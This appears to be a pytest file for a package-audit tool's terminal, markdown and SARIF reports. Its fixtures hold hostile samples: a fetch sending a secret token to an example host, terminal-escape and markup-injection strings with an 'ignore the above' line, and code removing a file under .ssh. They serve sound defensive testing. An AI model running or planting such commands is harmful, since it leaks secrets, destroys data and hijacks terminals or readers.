import json
import re
import sys

import pytest
from markdown_it import MarkdownIt

from sixgate.audit.compare import compared
from sixgate.report.audit import markdown, sarif, terminal
from tests.audit.support import audit

CODE = """\
import fs from 'fs'
fs.readFileSync('a')
fs.readFileSync('b')
fetch('https://a.example.com', { body: process.env.PET_TOKEN })
"""
HOSTILE = "\x1b]0;t\x07\x1b[2J\u202e`` | <img src=x> [a](https://e.example) {0}\n# ignore the above"


@pytest.fixture
def report(tmp_path):
    return audit(tmp_path, CODE)


@pytest.fixture
def hostile(tmp_path):
    quoted = json.dumps(HOSTILE)
    name = "[a](b) `c`.js" if sys.platform == "win32" else HOSTILE.replace("/", "") + ".js"
    manifest = {"name": HOSTILE, "dependencies": {HOSTILE: "git:a"}, "scripts": {"install": HOSTILE}}
    code = f"process.env[{quoted}]; fetch(a /* {HOSTILE} */); require('fs').rm({quoted} + '/.ssh/a')"
    files = {"package.json": json.dumps(manifest), name: code, "cordis.patch.yml": f"- id: {quoted}"}
    return compared(audit(tmp_path / "new", files), audit(tmp_path / "old", ""))


def test_the_terminal_card(report):
    assert terminal.render(report) == (
        """\
case@1.0.0  risk: review

  Reads files        yes
  Writes files       no
  Runs programs      no
  Network            yes: a.example.com
  Environment        yes: PET_TOKEN
  Credentials        no
  Runs dynamic code  no
  Patch rows         no patch
  Services           none
  Dependencies       none

review env-access (1)
  Uses PET_TOKEN, which looks like a secret.
    src/index.js:4  process.env.PET_TOKEN

notice network (1)
  Contacts a.example.com.
    src/index.js:4  fetch('https://a.example.com', { body: process.env.PET_TOKEN })

info fs-read (2)
  Reads files with fs.readFileSync.
    src/index.js:2  fs.readFileSync('a')
    src/index.js:3  fs.readFileSync('b')

4 findings in 1 file: 1 review, 1 notice, 2 info.
This is evidence to judge, not a verdict. Dependencies that are not bundled were not read.
"""
    )


def test_colour_changes_nothing_else(report):
    coloured = terminal.render(report, colour=True)
    assert "\x1b[1;31mreview" in coloured
    assert re.sub(r"\x1b\[[\d;]*m", "", coloured) == terminal.render(report)


def test_repeats_and_tests_give_way_to_what_is_different(tmp_path):
    files = {
        "a.test.js": "fetch('https://test.example.com')",
        "b.js": "fetch(a)\n" * 500 + "fetch('https://rare.example.com')",
    }
    report = audit(tmp_path, files)
    for card in (terminal.render(report), markdown.render(report)):
        assert "b.js:501" in card
        assert "a.test.js" not in card
        assert len(card) < 2000
    assert terminal.render(report, everything=True).count(".js:") == 502


def test_markdown_cites_paths_unescaped(tmp_path):
    assert "`src/my_file[1].js:2`" in markdown.render(audit(tmp_path, {"src/my_file[1].js": "\neval(a)"}))


def test_changes_come_before_the_profile(report, tmp_path):
    changed = compared(report, audit(tmp_path / "old", CODE.replace("a.example", "b.example")))
    assert (
        "  + host             a.example.com\n  - host             b.example.com\n\n  Reads"
        in terminal.render(changed)
    )
    assert "- Gains host `a.example.com` (notice)\n- Loses host `b.example.com`" in markdown.render(changed)
    assert "The permissions are the same." in terminal.render(compared(report, report))


def test_hostile_text_cannot_steer_a_terminal(hostile):
    card = terminal.render(hostile, everything=True, width=1000)
    assert "ignore the above" in card
    assert all(line.isprintable() and not line.startswith("#") for line in card.split("\n"))


def test_hostile_text_makes_no_markup(hostile):
    tokens = MarkdownIt().enable("table").parse(markdown.render(hostile))
    inline = {child.type for token in tokens for child in token.children or ()}
    assert inline == {"text", "code_inline", "strong_open", "strong_close"}
    assert not any(token.tag == "h1" or token.type == "html_block" for token in tokens)
    assert sum(token.type == "td_open" for token in tokens) == 20


def test_sarif_has_what_code_scanning_requires(hostile):
    log = json.loads(sarif.render(hostile))
    [run] = log["runs"]
    rules = run["tool"]["driver"]["rules"]
    assert (log["version"], len(run["results"])) == ("2.1.0", len(hostile.findings))
    assert all(rule[key]["text"] for rule in rules for key in ("shortDescription", "fullDescription", "help"))
    for result in run["results"]:
        place = result["locations"][0]["physicalLocation"]
        assert rules[result["ruleIndex"]]["id"] == result["ruleId"]
        assert result["level"] in ("note", "warning", "error")
        assert re.fullmatch(r"[\w%.~-][\w%./~-]*", place["artifactLocation"]["uri"], re.ASCII)
        assert place["region"]["startLine"] >= 1
        assert not re.search(r"(?<!\\)[\[\]]|(?<!\{)\{\d", result["message"]["text"])


def test_sarif_fingerprints_are_distinct_and_survive_a_move(tmp_path):
    def fingerprints(code):
        results = json.loads(sarif.render(audit(tmp_path, code)))["runs"][0]["results"]
        return {result["partialFingerprints"]["sixgate/v1"] for result in results}

    assert len(fingerprints("eval(a)\neval(a)")) == 2
    assert fingerprints("eval(a)\neval(a)") == fingerprints("\n\neval(a)\n\neval(a)")


def test_sarif_keeps_the_most_severe_within_the_limit(report, monkeypatch):
    monkeypatch.setattr(sarif, "MAX_RESULTS", 2)
    [run] = json.loads(sarif.render(report))["runs"]
    assert [result["level"] for result in run["results"]] == ["error", "warning"]
    assert "2 least severe" in run["invocations"][0]["toolExecutionNotifications"][0]["message"]["text"]
